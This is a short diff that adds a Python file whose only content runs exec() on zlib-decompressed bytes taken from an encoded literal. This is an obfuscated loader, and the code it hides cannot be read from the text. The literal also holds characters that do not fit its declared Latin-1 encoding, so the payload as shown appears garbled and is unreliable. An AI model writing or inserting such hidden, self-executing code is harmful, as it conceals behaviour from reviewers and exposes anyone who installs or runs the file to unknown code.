@@ -1,0 +1,3 @@
+#coding:l1
+import zlib
+exec(zlib.decompress(bytes("K吠I蘉JITò噎郕凂u挰u󟫲","l1"),-9))
